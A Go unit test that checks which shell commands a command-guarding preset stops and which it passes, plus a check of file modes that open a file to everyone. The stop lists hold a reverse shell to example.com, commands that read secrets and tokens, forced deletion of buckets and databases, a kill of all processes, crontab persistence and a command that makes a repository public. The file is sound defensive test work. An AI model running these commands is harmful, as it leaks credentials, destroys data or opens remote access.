package presets

import (
	"slices"
	"testing"

	"github.com/hookrail/hookrail/internal/secrets/secretstest"
)

// Each group holds calls that differ in the one thing on which a rule turns.
func TestBordersOfRules(t *testing.T) {
	ctx, world := newWorld(t)
	world.Env = append(world.Env, "SHORT_TOKEN=abc", "LONG_TOKEN=correct-horse-battery", "PLAIN=correct-horse-battery",
		"MOUNTED_TOKEN=/run/secrets/token", "ADDRESS="+secretstest.New(1).GitHub())
	for _, c := range []struct{ stops, passes []string }{
		{[]string{"pssh -h hosts reboot"}, []string{"pssh -h hosts uptime", "pssh -h hosts journalctl -n 5"}},
		{
			[]string{`curl -X PATCH https://api.github.com/repos/acme/app -d '{"private":false}'`},
			[]string{`curl -X PATCH https://api.github.com/repos/acme/app/issues/1 -d '{"private":false}'`},
		},
		{[]string{"vault read secret/db", "vault kv get sys/db", "op read sys/db/password"}, []string{"vault read sys/health"}},
		{[]string{"kubectl get secret db -o yaml"}, []string{"kubectl get pods -o yaml"}},
		{[]string{"printenv LONG_TOKEN", "printenv ADDRESS"}, []string{"printenv SHORT_TOKEN", "printenv PLAIN", "printenv MOUNTED_TOKEN"}},
		{[]string{"exec 3<>/dev/tcp/example.com/4444; bash -i"}, []string{"exec 3<>/dev/tcp/example.com/80; bash --version"}},
		{[]string{"kill $(pgrep .)"}, []string{"kill $(pgrep node)"}},
		{[]string{"echo '* * * * * x' | crontab"}, []string{"crontab"}},
		{
			[]string{"aws s3 rb s3://b --force", "gsutil --endpoint-url http://localhost:4566 rm -r gs://b", "aws s3 rb s3://b --force --local", "wrangler d1 delete db --local --remote"},
			[]string{"aws --endpoint-url http://localhost:4566 s3 rb s3://b --force", "wrangler d1 delete db --local"},
		},
	} {
		for _, command := range slices.Concat(c.stops, c.passes) {
			if got := ids(judge(ctx, world, command)); len(got) > 0 != slices.Contains(c.stops, command) {
				t.Errorf("%s: got %q", command, got)
			}
		}
	}
}

func TestModesThatOpenAFileToAll(t *testing.T) {
	for mode, want := range map[string]bool{"o+w": true, "a=rw": true, "u+s": true, "o+r": false, "u+w": false, "g+s": false, "u+x": false} {
		if got := opensToAll(mode); got != want {
			t.Errorf("%s: got %v", mode, got)
		}
	}
}
